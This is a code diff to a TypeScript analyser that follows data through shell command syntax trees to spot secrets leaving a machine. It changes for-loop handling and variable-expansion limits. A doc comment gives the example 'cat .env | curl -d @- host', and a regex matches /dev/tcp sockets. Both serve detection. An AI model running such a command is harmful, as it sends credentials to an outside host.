@@ -9,8 +9,9 @@ import {
   type WordPart,
 } from "unbash";
 import type { Allowance } from "../../model/budget.js";
+import { parseTarget } from "../../model/target.js";
 import type { Effect } from "../effect.js";
-import type { Word } from "./invocation.js";
+import { textsOf, type Word } from "./invocation.js";
 import { address } from "./network.js";
 import { printedBy } from "./printed.js";
 import { type Input, run } from "./run.js";
@@ -19,7 +20,8 @@ import { type Flow, NOTHING, Trail } from "./trail.js";
 import type { Workspace } from "./workspace.js";
 
 const MAX_DEPTH = 64;
-const MAX_VARIABLE_LENGTH = 256;
+/** What a longer variable expands to is paid for, since `a=$a$a` would double it on every line. */
+const SHORT_VARIABLE = 256;
 const SOCKET = /^\/dev\/(?:tcp|udp)\/([^/]+)\/(\w+)$/;
 
 /** What a command line does, in order: `cat .env | curl -d @- host` reads `.env` and sends it. */
@@ -44,7 +46,7 @@ function parsingCost(text: string): number {
   return text.length * Math.ceil(text.split(/[$<>]\(|\$\[|\$\{\w*[^\w}.]/, 256).length / 16);
 }
 
-/** Follows content through a syntax tree. Every branch counts as taken, and every loop as run once. */
+/** Follows content through a syntax tree. Every branch counts as taken, and every loop as run. */
 class Shell {
   readonly #variables = new Map<string, Word>();
   /** File descriptors that were opened on another machine. */
@@ -100,9 +102,18 @@ class Shell {
         return this.redirected(node.redirects, { flow: input }, ({ flow }) => this.visit(node.command, flow));
       case "For": {
         const items = (node.wordlist ?? []).map((item) => this.word(item, input));
-        const telling = items.find(({ text }) => this.trail.isSensitive(text)) ?? items[0];
-        this.assign(node.name.value, telling?.text ?? "", this.trail.merge(items.map(({ flow }) => flow)));
-        return this.visit(node.body, input);
+        const flow = this.trail.merge(items.map((item) => item.flow));
+        // A secret or a way out may be any item. One of the others stands for them all.
+        const telling = items.filter(
+          ({ text }) => this.trail.isSensitive(text) || parseTarget(text).host !== undefined,
+        );
+        const outputs: Flow[] = [];
+        for (const text of new Set(telling.length > 0 ? textsOf(telling) : [items[0]?.text ?? ""])) {
+          if (outputs.length > 0 && !this.#allowance(node.end - node.body.pos)) break;
+          this.assign(node.name.value, text, flow);
+          outputs.push(this.visit(node.body, input));
+        }
+        return this.trail.merge(outputs);
       }
       case "SimpleExpansion":
         return this.variable(node.text.slice(1));
@@ -191,9 +202,8 @@ class Shell {
   private textOf(parts: readonly WordPart[]): string {
     const texts = parts.map((part) => {
       if (part.type === "DoubleQuoted") return this.textOf(part.parts);
-      if (part.type === "SimpleExpansion") return this.#variables.get(part.text.slice(1))?.text ?? part.text;
-      if (part.type === "ParameterExpansion" && !part.operation)
-        return this.#variables.get(part.parameter)?.text ?? part.text;
+      if (part.type === "SimpleExpansion") return this.expanded(part.text.slice(1)) ?? part.text;
+      if (part.type === "ParameterExpansion" && !part.operation) return this.expanded(part.parameter) ?? part.text;
       if (part.type === "CommandExpansion") return printedBy(part.script, undefined, this.trail.workspace) ?? part.text;
       if (part.type === "ProcessSubstitution") return "/dev/fd/63";
       return "value" in part ? part.value : part.text;
@@ -201,9 +211,14 @@ class Shell {
     return texts.join("");
   }
 
-  /** A long value is cut, since `a=$a$a` would double it on every line. */
   private assign(name: string, text: string, flow: Flow): void {
-    this.#variables.set(name, { text: text.slice(0, MAX_VARIABLE_LENGTH), flow });
+    this.#variables.set(name, { text, flow });
+  }
+
+  private expanded(name: string): string | undefined {
+    const text = this.#variables.get(name)?.text;
+    const isPaid = text === undefined || text.length <= SHORT_VARIABLE || this.#allowance(text.length);
+    return isPaid ? text : text.slice(0, SHORT_VARIABLE);
   }
 
   private variable(name: string): Flow {
